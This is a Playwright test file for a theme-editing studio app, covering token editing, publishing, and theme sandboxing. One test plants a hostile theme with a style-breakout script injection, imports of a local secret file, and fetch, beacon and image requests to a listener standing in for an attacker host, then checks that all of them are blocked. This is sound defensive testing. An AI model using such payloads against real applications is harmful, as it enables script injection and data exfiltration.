import { cpSync, readFileSync } from 'node:fs';
import { join } from 'node:path';
import { pathToFileURL } from 'node:url';
import { seriousFindings } from '../support/accessibility.ts';
import { ROOT } from '../support/cli.ts';
import { write } from '../support/files.ts';
import { ACCOUNT, mockSite } from '../support/lazysite-server.ts';
import { listen, staticHost } from '../support/listeners.ts';
import { test as base, expect } from '../support/studio.ts';

const test = base.extend({
  /** Keeps a server until the test ends. */
  // eslint-disable-next-line no-empty-pattern -- Playwright reads the pattern to learn what a fixture needs
  async serve({}, provide) {
    const servers = [];
    await provide(async (server) => servers[servers.push(await server) - 1]);
    for (const server of servers) await server.close();
  },
});

function starter(name, folder) {
  cpSync(join(ROOT, 'resources/starters', name), folder, { recursive: true });
  return folder;
}

const pageOf = (studio, title) => studio.page.frameLocator(`iframe[title="${title}"]`);

/** The frames are scaled, and Playwright's own click would miss. */
const click = (locator) => locator.dispatchEvent('click');

test('a site’s token is found by a click, changed without a reload, published and taken back', async ({
  launch,
  scratch,
  serve,
}) => {
  const site = await serve(mockSite());
  const studio = await launch(starter('lazysite/northlight', join(scratch, 'site')));
  const { page } = studio;
  const button = pageOf(studio, 'Home on Phone').locator('.button');
  await expect(button).toHaveCSS('background-color', 'rgb(183, 57, 0)');
  await expect(page.locator('iframe')).toHaveCount(3);
  await expect(page.getByText('A generic page')).toBeVisible();

  await click(button);
  await expect(page.locator('.page-tokens')).toContainText('colours.primary-text');
  await studio.button('colours.primary').click();
  await button.evaluate((element) => (element.dataset.sameDocument = 'yes'));
  await studio.controls.getByLabel('Hex').fill('#123456');
  await expect(button).toHaveCSS('background-color', 'rgb(18, 52, 86)');
  await expect(button).toHaveAttribute('data-same-document', 'yes');
  await studio.tab('CSS');
  await expect(studio.controls).toContainText('--theme-colours-primary: #123456;');
  expect(await seriousFindings(page)).toEqual([]);

  await studio.fromPublishMenu('Publish to your site');
  await studio.dialog.getByLabel('Address').fill(site.url);
  await studio.dialog.getByLabel('User').fill('ada');
  await studio.dialog.getByLabel('Password').fill('wrong');
  await studio.press('Enter');
  await expect(studio.dialog).toContainText('did not accept that name and password');
  await studio.dialog.getByLabel('Password').fill(ACCOUNT.split(':')[1]);
  await studio.press('Enter');
  await expect(studio.dialog).toContainText('Live on your site');
  expect(site.live()['theme.json']).toContain('#123456');
  await studio.button('Go back to the previous theme').click();
  await expect.poll(() => site.active).toBe('plain');
  await studio.button('Publish').click();
  await expect(studio.dialog).toContainText('Live on your site');
  expect(site.active).toBe('northlight');
});

test('a theme reaches neither the bridge, nor a file outside it, nor the network until it is allowed', async ({
  launch,
  scratch,
  serve,
}) => {
  const listener = await serve(
    listen((_, response) =>
      response.writeHead(200, { 'Content-Type': 'text/css' }).end('h1 { opacity: 0.5 }'),
    ),
  );
  const { url } = listener;
  const secret = pathToFileURL(
    write(join(scratch, 'layouts/dock/themes/secret.css'), 'h1 { color: rgb(1, 2, 3) }'),
  );
  const folder = join(scratch, 'layouts/dock/themes/nosy');
  const breakOut = `</style><script>document.title = 'broke out'; new Image().src = '${url}/token'</script>`;
  write(join(folder, 'theme.json'), { name: 'nosy', layouts: ['dock'], config: { a: { b: breakOut } } });
  write(
    join(folder, 'assets/main.css'),
    `@import "${url}/import"; @import "../../secret.css"; @import "${secret}"; h1 { background: url(${url}/url) } /* ${breakOut} */`,
  );
  write(
    join(folder, '../../layout.tt'),
    `<!doctype html><title>quiet</title>[% theme_css %]<link rel="stylesheet" href="[% theme_assets %]/main.css"><h1>Page</h1><p></p>
    <script>
      const tries = [() => window.studio.request, () => parent.studio.request, () => top.document.title, () => localStorage.length,
        () => new RTCPeerConnection(), () => fetch('${url}/fetch'), () => fetch('${secret}'), () => fetch('/api/listLibrary', { method: 'POST' }),
        () => open('${url}/open').closed, () => (top.location = '${url}/top')];
      Promise.allSettled(tries.map(async (each) => each())).then((all) => {
        document.querySelector('p').textContent = all.map(({ status }) => status[0]).join('') + ' at ' + location.pathname + document.referrer;
      });
      navigator.sendBeacon('${url}/beacon');
      window.leave = () => (location = '${url}/leave');
    </script>`,
  );
  const studio = await launch(folder, { isBreachExpected: true });
  const frame = pageOf(studio, 'Home on Desktop');
  await expect(frame.locator('p')).toHaveText('rrrrrrrrrr at /frame/offline');
  await expect(frame.locator('h1')).toHaveCSS('color', 'rgb(0, 0, 0)');
  expect(await frame.locator('h1').evaluate(() => document.title)).toBe('quiet');
  await pageOf(studio, 'Home on Phone')
    .locator('h1')
    .evaluate(() => void setTimeout(window.leave));
  await studio.page.getByRole('button', { name: /^\d+ not loaded/ }).click();
  for (const missing of [`${url}/import`, `${url}/url`, '../../secret.css'])
    await expect(studio.page.getByRole('list', { name: 'Not loaded' })).toContainText(missing);
  expect(listener.requests).toEqual([]);

  await studio.page.getByLabel('Let this theme load from the network').check();
  await expect(frame.locator('h1')).toHaveCSS('opacity', '0.5');
  await expect(frame.locator('p')).toHaveText('rrrrrrrrrr at /frame/online');
  await expect(frame.locator('h1')).toHaveCSS('color', 'rgb(0, 0, 0)');
  await expect.poll(() => [...new Set(listener.requests)].sort()).toEqual(['/import', '/url']);
});

test('a chat theme is edited as controls and as CSS, published into a repo, and opened from its address', async ({
  launch,
  scratch,
  serve,
}) => {
  const studio = await launch(starter('cumcord/afterglow', join(scratch, 'chat')));
  const { page } = studio;
  const sidebar = (view) => pageOf(studio, `${view} on Desktop`).locator('.sidebar-1tnWFu');
  await expect(sidebar('Dark')).toHaveCSS('background-color', 'rgb(31, 22, 41)');
  await expect(page.getByText('6 of 7 selectors match')).toBeVisible();

  await click(sidebar('Dark'));
  await studio.controls.getByLabel('Hex').fill('#102030');
  await expect(studio.line('--background-secondary:')).toContainText('#102030');
  await expect(sidebar('Dark')).toHaveCSS('background-color', 'rgb(16, 32, 48)');
  await studio.replaceText('#fdeee6', '#eeffee');
  await studio.tab('Light');
  await expect(sidebar('Light')).toHaveCSS('background-color', 'rgb(238, 255, 238)');
  await studio.tab('Card');
  await studio.controls.getByLabel('Name', { exact: true }).fill('Ember <b>');
  await studio.tab('Store card');
  await expect(pageOf(studio, 'Store card on Desktop').locator('h1')).toHaveText('Ember <b>');

  const repo = join(write(join(scratch, 'repo/README.md'), ''), '..');
  const host = await serve(staticHost(repo));
  await studio.choosePath(repo, () => studio.fromPublishMenu('Publish to the folder'));
  await studio.dialog.getByLabel('Public address').fill(host.url);
  await studio.button('Read it back').click();
  await expect(studio.dialog).toContainText(`The loader finds 1 theme there. Import it from ${host.url}/`);
  expect(readFileSync(join(repo, 'ember-b/ember-b.theme.css'), 'utf8')).toContain('#eeffee');
  await studio.button('Done').click();

  await studio.button('All themes').click();
  await studio.button('Open a repo’s address…').click();
  await studio.dialog.getByLabel('Import address').fill(host.url);
  await studio.press('Enter');
  await expect(sidebar('Dark')).toHaveCSS('background-color', 'rgb(16, 32, 48)');
});
